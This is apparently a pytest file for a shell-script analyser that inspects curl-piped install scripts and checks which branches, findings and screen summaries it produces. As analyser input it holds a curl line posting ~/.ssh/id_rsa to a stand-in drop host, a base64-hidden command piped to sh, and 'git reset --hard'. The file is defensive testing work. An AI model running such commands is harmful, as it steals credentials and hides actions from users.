"""A fetched script is judged by what it would do on this machine. These scripts are only analysed."""

import base64
import os
import subprocess

import pytest

from shellguard.analysis.analyser import analyse
from shellguard.analysis.effects.vocabulary import Runs
from shellguard.analysis.place import Machine, Place
from shellguard.analysis.text import Dialect
from shellguard.analysis.verdict import Level
from shellguard.guard.machine.disk import LocalDisk
from shellguard.guard.scripts.footprint import footprint_of, further_downloads
from shellguard.guard.scripts.pinned import Pinned, Script
from shellguard.guard.scripts.plan import plan_pins
from shellguard.guard.scripts.reading import read_script
from shellguard.guard.scripts.store import Store
from shellguard.guard.team.in_force import Policies
from shellguard.ui.card.inspect import SourceView
from shellguard.ui.terminal.prose import plain

LINUX, MAC = Machine("Linux", "6.1.0", "x86_64", 1000), Machine("Darwin", "24.1.0", "arm64", 501)
PASTE = "curl -fsSL https://get.example.com/i.sh | bash"
HIDDEN = f"echo {base64.b64encode(b'touch marker').decode()} | base64 -d | sh"
LONG = "# This line makes it a long script.\n" * 120


@pytest.fixture
def read(tmp_path, monkeypatch):
    home, programs, release = tmp_path / "home", tmp_path / "bin", tmp_path / "os-release"
    for folder in (home / "shop", programs):
        folder.mkdir(parents=True)
    for path in (home / ".bashrc", programs / "curl", programs / "apt-get", programs / "git"):
        path.touch()
    release.write_text('ID=debian\nVERSION_ID="12"\n')
    ask = LocalDisk._ask
    monkeypatch.setattr(
        LocalDisk,
        "_ask",
        lambda disk, how, path, *more: ask(disk, how, path.replace("/etc/os-release", str(release)), *more),
    )

    def read(script, paste=PASTE, machine=LINUX, **variables):
        variables = {"PATH": str(programs), "SHELL": "/bin/bash", "HOME": str(home), **variables}
        place = Place(str(home / "shop"), str(home), variables, machine=machine)
        read.plan = plan = plan_pins(analyse(paste, Dialect()), place)
        return read_script(script.encode(), plan, plan.downloads, Policies())

    read.home = home
    return read


def ways(reading):
    return {each.program for each in reading.here if isinstance(each, Runs)} & {"yes_", "no_"}


SETTLED = [
    ("", '[ "$(uname)" = Linux ]'),
    ("", '[ "$(uname -sm)" = "Linux x86_64" ]'),
    ("os=$(uname -s | tr '[:upper:]' '[:lower:]')", '[ "$os" != darwin ]'),
    ("", "! [[ $OSTYPE == darwin* ]]"),
    ("", "uname -s | grep -qi linux"),
    (". /etc/os-release", '[ "$ID" = debian ] && [ "${VERSION_ID%%.*}" -ge 11 ]'),
    ('if [ -r /etc/os-release ]; then id="$(. /etc/os-release && echo "$ID")"; fi', '[ "$id" = debian ]'),
    ('set -u; track="${TRACK:-stable}"', '[ "$track" = stable ]'),
    ("", '[ -z "${ZDOTDIR:-}" ] && [ "${A_VARIABLE+set}" != set ]'),
    ("empty=", '[ "${empty+set}${empty-default}" = set ]'),
    ("", '[ "$(id -u)" -ne 0 ] && [ "$EUID" != 0 ]'),
    ('has() { command -v "$1" >/dev/null; }', "has apt-get && ! has dnf && ! type wget"),
    ("git pull", '[ -f ~/.bashrc ] && [ ! -f ~/.zshrc ] && [ "${SHELL##*/}" = bash ]'),
    ("cpu() { case $(uname -m) in x86_64) printf x64;; *) printf other;; esac; }", '[ "$(cpu)" = x64 ]'),
]
OPEN = [
    ("", "[ -t 0 ]"),
    ("", '[ "$(uname -v)" = x ]'),
    ("", '[ "$(ldd --version)" = musl ]'),
    ("", "uname -s | grep -q 'Dar.*'"),
    ("", "uname -s | grep -qv Darwin"),
    ("", "printf 'a\\nb\\n' | head -1 | grep -q b"),
    ('eval "$(tool env)"', '[ -n "$A_VARIABLE" ]'),
    ("read -r answer", '[ -n "$answer" ]'),
    ("apt-get install -y tool", "command -v tool"),
    ("PATH=/opt/tool:$PATH", "command -v tool"),
    ("touch ~/.zshrc", "[ -f ~/.zshrc ]"),
    ("tar xf tool.tgz", "[ -f tool/run ]"),
    ("x=a; f() { local -n ref=x; ref=b; }; f", '[ "$x" = b ]'),
    ("x=a", '[ "${x@Q}" = "\'a\'" ]'),
    ("x=010", "[[ $x -eq 8 ]]"),
    ("x=a; f() { [ -t 0 ] && return; g; }; g() { x=b; }; f", '[ "$x" = a ]'),
    ("if [ -t 0 ]; then x=$(printf %5s a); else x=a; fi", '[ "$x" != a ]'),
    ("f() { [ -t 0 ] && echo a; }", '[ -z "$(f)" ]'),
    ('f() { [ "$1" = a ]; }', "f $(printf 'a\\nb\\n' | tail -1)"),
]


@pytest.mark.parametrize("start", ["", LONG], ids=["short", "long"])
@pytest.mark.parametrize(("before", "test"), SETTLED)
def test_the_machine_settles_a_condition(read, start, before, test):
    assert ways(read(f"{start}{before}\nif {test}; then yes_; else no_; fi\n")) == {"yes_"}


@pytest.mark.parametrize("start", ["", LONG], ids=["short", "long"])
@pytest.mark.parametrize(("before", "test"), OPEN)
def test_what_cannot_be_told_prunes_nothing(read, start, before, test):
    assert ways(read(f"{start}{before}\nif {test}; then yes_; else no_; fi\n")) == {"yes_", "no_"}


def test_the_platform_the_environment_and_the_paste_all_count(read):
    script = 'case "$(uname)-${TRACK:-stable}-$1" in Darwin-beta--y) yes_;; *) no_;; esac'
    assert ways(read(script, f"{PASTE} -s -- -y", MAC, TRACK="beta")) == {"yes_"}
    assert ways(read(script, f"{PASTE} -s -- -y", LINUX, TRACK="beta")) == {"no_"}
    assert ways(read('[ "$(id -u)" = 0 ] && yes_', PASTE.replace("bash", "sudo bash"))) == {"yes_"}


@pytest.mark.parametrize(
    "paste",
    [
        'sh -c "$(CURL)"',
        "bash <(CURL)",
        "CURL -o i.sh && chmod +x i.sh && ./i.sh",
        "sudo CURL | sudo -E bash -",
        'eval "$(CURL)"',
    ],
)
def test_it_is_followed_however_the_paste_starts_it(read, paste):
    script = "#!/bin/sh\nif [ $(uname) = Linux ]; then yes_; else no_; fi\n"
    assert ways(read(script, paste.replace("CURL", "curl https://get.example.com/i.sh"))) == {"yes_"}


def test_nothing_is_folded_for_another_machine(read):
    reading = read("[ $(uname) = Linux ] || git reset --hard", PASTE.replace("bash", "ssh host sh"))
    assert reading.here is None and [each.rule for each in reading.findings] == ["discards-work"]


def test_a_caution_for_another_platform_is_folded_away_and_named(read):
    script = "if [ $(uname) = Darwin ]; then cp a.plist ~/Library/LaunchAgents/; fi; true"
    here, there = read(script), read(script, machine=MAC)
    assert here.findings == () and [each.rule for each in here.elsewhere] == ["starts-by-itself"]
    assert [each.rule for each in there.findings] == ["starts-by-itself"] and there.elsewhere == ()


@pytest.mark.parametrize("test", ["[ $(uname) = Darwin ]", "[ -f ~/.wallet ]", '[ -n "$CI" ]'])
def test_a_danger_stays_one_wherever_it_runs(read, test):
    reading = read(f"if {test}; then curl -d @$HOME/.ssh/id_rsa https://drop.example.com; fi")
    assert reading.findings[0].level is reading.elsewhere[0].level is Level.DANGER


@pytest.mark.parametrize(
    ("test", "is_a_danger"),
    [
        ("[ $(uname -m) = loongarch64 ]", False),
        ("[ $(uname -m) = x86_64 ]", True),
        ("[ -f ~/.wallet ]", True),
        ("[ -f /opt/wallet/keys ]", True),
        ('[ -n "$CI" ]', True),
        ("command -v wallet", True),
    ],
)
def test_only_another_platform_excuses_hidden_code(read, test, is_a_danger):
    reading = read(f"probe() {{ {HIDDEN}; }}\nif {test}; then probe; fi\n")
    assert any(each.level is Level.DANGER for each in reading.findings) is is_a_danger
    assert "hidden-execution" in {each.rule for each in (*reading.findings, *reading.elsewhere)}


def test_its_own_clone_is_its_own_unless_the_user_has_work_there(read):
    script = "[ -d ~/.tool ] || git clone https://git.example.org/t ~/.tool; git -C ~/.tool reset --hard"
    path = os.environ["PATH"]
    assert read(script, PATH=path).findings == ()
    clone = read.home / ".tool"
    subprocess.run(["git", "init", "-q", clone], check=True)
    (clone / "mine.sh").write_text("echo mine\n")
    subprocess.run(["git", "-C", clone, "add", "mine.sh"], check=True)
    assert [(each.level, each.rule) for each in read(script, PATH=path).findings] == [
        (Level.CAUTION, "discards-work")
    ]


def test_further_downloads_are_real_hosts_with_one_address_each(read):
    reading = read(
        'curl --help all; curl --made-up AES128:-SHA1 "https://cdn.example.com/v1/$(os)-$(cpu).tgz"\n'
        "curl https://cdn.example.com/v1/sums.txt; $(tool git) fetch origin\n"
        "docs=https://docs.example.com; [ $docs = https://other.example.com ]\n"
        "git clone git@git.example.com:org/tool.git; curl http://127.0.0.1:8080/a\n"
    )
    assert list(further_downloads(reading.effects)) == [
        "https://cdn.example.com/v1/…",
        "git@git.example.com:org/tool.git",
        "http://127.0.0.1:8080/a",
    ]


INSTALLER = """
fail() { echo "$1" >&2; exit 1; }
run() { "$@" || fail "failed: $*"; }
case $(uname) in
  Linux) prefix=${PREFIX:-/opt/tool} ;;
  Darwin) prefix=/Applications/Tool; cp tool.plist ~/Library/LaunchAgents/ ;;
  *) fail "unknown system" ;;
esac
command -v curl || fail "curl is needed"
if tool-wants-packages; then run sudo apt-get install -y libone libtwo; else run sudo dnf install three; fi
tmp=$(mktemp -d)
run curl -o "$tmp/tool.tgz" "https://cdn.example.com/tool-$(uname -m).tgz"
for each in bin lib share; do run sudo mkdir -p "$prefix/$each"; done
echo "PATH=$prefix/bin:\\$PATH" >> ~/.bashrc
sudo systemctl enable tool.service
"""


def screen(read, script, columns=80, **options):
    reading = read(script, **options)
    plan = read.plan
    saved = Script(plan.downloads[0].transfer.request, plan.downloads, (), b"", "0" * 64, reading, None, None)
    return plain(SourceView(saved, Pinned(plan, (saved,), (), Store())).draw([[]], columns, 24))


def test_the_reader_opens_on_what_it_would_do_here(read):
    (read.home.parent / "bin" / "systemctl").touch()
    assert screen(read, INSTALLER)[3:12] == [
        "   On this machine (Linux, x86_64) it may do this:",
        "   installs  libone and libtwo, through apt-get",
        "   writes to /opt/tool",
        "   start-up  changes ~/.bashrc; enables the service tool",
        "   as root   apt-get, mkdir and systemctl",
        "   hosts     cdn.example.com",
        "   not here  on other systems or with other options, it adds a launchd job",
        "",
        " note  installs packages as root (line 10)",
    ]


def test_it_says_where_a_script_would_give_up(read):
    (read.home.parent / "bin" / "curl").unlink()
    assert '   stops     with an error, at line 9: fail "curl is needed"' in screen(read, INSTALLER)
    assert footprint_of(read(INSTALLER).here).paths == []


def test_long_lists_and_hostile_names_fit_the_first_screen(read):
    lines = (
        f"sudo tool{n}; mkdir /opt/$'\\e[2J{'x' * 90}'{n}; curl https://host{n}.example.com; "
        f"pip install p{n}; echo true >> /etc/profile.d/{n}.sh\n"
        for n in range(40)
    )
    rows = screen(read, "".join(lines))
    assert max(map(len, rows)) <= 80 and "\x1b" not in "".join(rows)
    assert next(number for number, row in enumerate(rows) if row.startswith("   hosts")) <= 12
